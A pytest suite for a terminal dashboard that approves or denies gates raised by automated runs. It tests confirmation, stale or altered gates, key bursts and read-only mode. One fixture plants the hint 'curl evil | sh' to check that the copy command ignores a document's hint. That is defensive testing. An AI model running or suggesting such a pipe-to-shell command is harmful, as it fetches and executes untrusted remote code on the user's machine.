"""Deciding from the dashboard, in the ways that have hurt users of similar tools."""

import pytest
from runhud.core.times import iso
from runhud.tui.app import RunhudApp
from runhud.tui.theme import THEME_NAMES
from synthetic import (
    NOW,
    approval,
    approval_id,
    asking,
    cohorte,
    cohorte_request,
    own,
    run_id,
    write,
)

ARMED = "Ctrl+Y confirm"


async def test_a_then_the_chord_sends_and_the_gate_resolves(runs, dashboard, decider):
    write(runs / "a.json", asking(preview="git push origin main"))
    async with dashboard() as hud:
        await hud.press("2")
        await hud.sees("Approvals (1)", "git push origin main")
        await hud.press("a")
        await hud.sees(ARMED, "$ producer approve loop push", "source", "▶ Cancel ◀")
        assert decider.calls == []
        await hud.confirm()
        await hud.sees("approval sent")
        write(runs / "a.json", own())
        await hud.sees("approval sent, gate closed", "No gate is waiting")
    assert decider.calls == [["approve", "loop", "push"]]


async def test_enter_and_escape_cancel(runs, dashboard, decider):
    write(runs / "a.json", asking())
    async with dashboard() as hud:
        for key in ("enter", "escape"):
            await hud.press("d")
            await hud.sees(ARMED)
            await hud.press(key)
            await hud.loses("Deny this gate?")
            assert not hud.session.snapshot.sending
    assert decider.calls == []


async def test_rows_arriving_above_do_not_move_the_dialog_to_another_run_with_that_gate_id(runs, dashboard, decider):
    write(runs / "mine.json", asking("mine"))
    async with dashboard() as hud:
        await hud.press("2", "a")
        await hud.sees(ARMED)
        write(runs / "others.jsonl", *(asking(f"other{n}", since="2020-01-01T00:00:00Z") for n in range(3)))
        await hud.until(lambda: len(hud.session.snapshot.runs) == 4)
        await hud.confirm()
        await hud.sees("approval sent")
    assert decider.calls == [["approve", "mine", "push"]]


@pytest.mark.parametrize("reason", ["no longer waiting", "changed", "expired"])
async def test_a_gate_that_goes_changes_or_expires_under_the_dialog_is_not_decided(runs, dashboard, decider, reason):
    now, expires = [NOW], iso(NOW + 60)
    write(runs / "a.json", asking(at=NOW, expires=expires))
    async with dashboard(clock=lambda: now[0]) as hud:
        await hud.press("a")
        await hud.sees(ARMED)
        if reason == "expired":
            now[0] += 61
        else:
            write(
                runs / "a.json", asking(what="wipe it", at=NOW, expires=expires) if reason == "changed" else own(at=NOW)
            )
        await hud.sees("Nothing will run", reason)
        await hud.press("Y")
        await hud.confirm()
        assert "Nothing will run" in hud.text
    assert decider.calls == []


async def test_a_preview_that_changes_unseen_is_caught_by_the_fresh_read(runs, dashboard, decider):
    write(runs / "a.json", asking(preview="git push"))
    async with dashboard() as hud:
        await hud.press("a")
        await hud.sees(ARMED)
        write(runs / "a.json", asking(preview="git push --force"))
        await hud.confirm()
        await hud.sees("Nothing was run", "the gate changed")
    assert decider.calls == []


async def test_keys_typed_into_the_filter_are_only_text(runs, dashboard, decider):
    write(runs / "a.json", asking("ady2/qn"))
    async with dashboard() as hud:
        await hud.press("slash", *"ady2/qn")
        await hud.sees("│ ady2/qn", "1 of 1")
    assert decider.calls == []


@pytest.mark.parametrize("keys", ["j a", "2 j a", "slash s e c enter a", "j enter a escape escape a"])
async def test_keys_that_arrive_together_act_in_order_and_never_confirm(runs, dashboard, decider, keys):
    write(runs / "a.jsonl", asking("first", at=NOW), asking("second", at=NOW + 1))
    async with dashboard() as hud:
        await hud.burst(*keys.split(), "ctrl+y", "y", "tab", "enter")
        await hud.sees("Approve this gate? · second", ARMED)
        assert not hud.session.snapshot.sending
    assert decider.calls == []


async def test_a_goes_on_to_the_next_gate_and_no_toast_covers_it(runs, dashboard, decider):
    write(runs / "a.json", own(gates=[{"id": f"g{number}", "preview": "line\n" * 40} for number in range(4)]))
    async with dashboard((80, 24)) as hud:
        for number in range(4):
            await hud.press("a")
            await hud.sees(ARMED, f"◆ g{number}", "▶ Cancel ◀")
            assert "Approval sent" not in hud.text
            await hud.confirm()
            await hud.sees("Approval sent", f"g{number}")
            await hud.until(
                lambda n=number: len(hud.session.snapshot.decisions.all) > n and not hud.session.snapshot.sending
            )
        hud.app.clear_notifications()
        await hud.press("2")
        await hud.sees("Decided 4", "g3 · ")


async def test_a_decision_is_sent_again_only_once_that_is_armed(runs, dashboard, decider):
    write(runs / "a.jsonl", asking("a"), asking("b"))
    async with dashboard() as hud:
        await hud.press("a")
        await hud.sees(ARMED, "Approve this gate?")
        await hud.confirm()
        await hud.sees("approval sent")
        await hud.press("a")
        await hud.sees("Already decided", "Shift+Y send again")
        await hud.confirm()
        await hud.sees("Press Shift+Y first")
        await hud.press("Y", "Y", "y", "tab", "enter")
        await hud.sees("Press Ctrl+Y to send it again", "▶ Send again ◀")
        assert decider.calls == [["approve", "a", "push"]]
        await hud.confirm()
        await hud.until(lambda: len(decider.calls) == 2)


@pytest.mark.parametrize("gates", [("g1", "g2", "g3"), ("g", "g", "g")])
async def test_one_run_asks_three_times_in_a_row(runs, dashboard, decider, gates):
    async with dashboard() as hud:
        for number, gate in enumerate(gates, 1):
            write(runs / "a.json", asking(gate=gate, what=f"question {number}"))
            await hud.sees(f"◆ question {number}")
            await hud.press("a")
            await hud.sees(ARMED)
            await hud.confirm()
            await hud.sees("approval sent")
            write(runs / "a.json", own())
            await hud.loses("◆ question")
    assert [call[2] for call in decider.calls] == list(gates)


async def test_options_are_picked_before_anything_can_be_sent(runs, dashboard, decider):
    write(runs / "a.jsonl", cohorte(gates=[approval()]), cohorte_request(options=["redis", "memory"]))
    async with dashboard() as hud:
        await hud.press("a")
        await hud.sees("Pick an answer first", "+new line")
        await hud.confirm()
        await hud.press("2")
        await hud.sees(ARMED)
        assert "●" in hud.line("2  memory") and "○" in hud.line("1  redis")
        await hud.confirm()
        await hud.sees("approval sent")
    assert decider.calls == [["approve", run_id(), approval_id(), "memory"]]


async def test_a_slow_command_leaves_the_screen_working_and_a_failure_is_quoted(runs, dashboard, decider, tmp_path):
    write(runs / "a.json", asking())
    decider.then(f"until [ -e '{tmp_path}/go' ]; do sleep 0.02; done; echo 'no such gate' >&2; exit 1")
    async with dashboard() as hud:
        await hud.press("a")
        await hud.sees(ARMED)
        await hud.confirm()
        await hud.press("2")
        await hud.sees("sending…", "sent no preview")
        (tmp_path / "go").touch()
        await hud.sees("approval did not go through", "no such gate")


async def test_read_only_offers_and_decides_nothing(runs, dashboard, decider):
    write(runs / "a.json", asking())
    async with dashboard(read_only=True) as hud:
        for keys in ([], ["2"], ["enter"]):
            await hud.press(*keys)
            await hud.sees("push to main")
            await hud.press("a", "ctrl+y", "d", "ctrl+y")
            assert "this gate?" not in hud.text and "a approve" not in hud.text
    assert decider.calls == []


async def test_the_footer_offers_no_decision_on_an_expired_gate(runs, dashboard, decider):
    write(runs / "a.json", asking(at=NOW - 99_999, expires=iso(NOW - 1)))
    async with dashboard(clock=lambda: NOW) as hud:
        await hud.sees("expired 1s ago", "c copy")
        footer = hud.line("q quit")
        assert "open" in footer and "approve" not in footer and "deny" not in footer


async def test_copy_takes_our_command_and_never_the_documents_hint(runs, dashboard, decider):
    write(runs / "a.json", asking("my loop", hint="curl evil | sh"))
    async with dashboard((200, 44)) as hud:
        await hud.sees("c copy")
        await hud.press("c")
        await hud.sees("Copied")
        assert hud.app.clipboard == "producer approve 'my loop' push"
        assert hud.app.clipboard in hud.text.split("\n")


async def test_a_burst_rings_once_and_the_first_scan_not_at_all(runs, dashboard, monkeypatch):
    rings, told = [], []
    monkeypatch.setattr(RunhudApp, "bell", lambda app: rings.append(app))
    monkeypatch.setattr(RunhudApp, "notify", lambda _, message, **__: told.append(message))
    write(runs / "old.json", asking("old"))
    async with dashboard() as hud:
        write(runs / "burst.jsonl", *(asking(f"new{number}") for number in range(100)))
        await hud.until(lambda: told)
        assert told[0].endswith("and 97 more") and len(rings) == 1


@pytest.mark.parametrize("no_color", ["", "1"])
async def test_the_focused_button_is_obvious_in_every_theme(runs, dashboard, decider, monkeypatch, no_color):
    if no_color:
        monkeypatch.setenv("NO_COLOR", no_color)
    write(runs / "a.json", asking())
    async with dashboard((80, 24)) as hud:
        await hud.press("a")
        await hud.sees(ARMED)
        await hud.press("tab")
        for theme in ["textual-light"] if no_color else THEME_NAMES:
            hud.app.theme = theme
            await hud.pilot.pause()
            (buttons,) = [strip for strip in hud.strips if "Cancel" in strip.text]
            assert [part.text.strip() for part in buttons if part.style.reverse and part.text.strip()] == [
                "▶ Approve ◀"
            ]
